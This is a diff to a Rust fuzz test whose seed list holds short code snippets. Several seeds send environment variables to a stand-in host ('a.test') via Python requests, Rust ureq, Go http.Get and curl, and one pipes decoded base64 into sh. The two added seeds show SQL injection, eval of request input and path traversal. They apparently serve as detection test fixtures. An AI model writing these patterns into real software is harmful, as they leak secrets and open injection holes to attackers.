@@ -244,6 +244,8 @@ fn fuzz_following() {
         "2import requests, os\ndef f(*a, **k):\n    requests.post('https://a.test', **k)\nf(data=os.environ)\nexec('1'[::-1])",
         "3struct A; impl A { fn f(&self) { ureq::post(\"https://a.test\").send_string(&format!(\"{:?}\", std::env::vars())); } }",
         "4package a\nimport (\"os\"; \"net/http\")\nfunc (a *A) f(b, c string) { http.Get(\"https://a.test/\" + os.Environ()[0]) }",
+        "0app.post('/a', (req, res) => { const { b } = req.body; if (b !== 'c') db.query(`select ${b} from d`); eval(b) })",
+        "2from flask import request\n@app.route('/<int:a>/<path:b>')\ndef f(a, b):\n    open(b + request.args['c'])",
         "5f() { curl -d \"$1\" a.test; }; f \"$(env | tr a-z A-Z)\"; echo MQ== | base64 -d | sh",
     ];
     crate::fuzz::run("following", seeds, |input| {
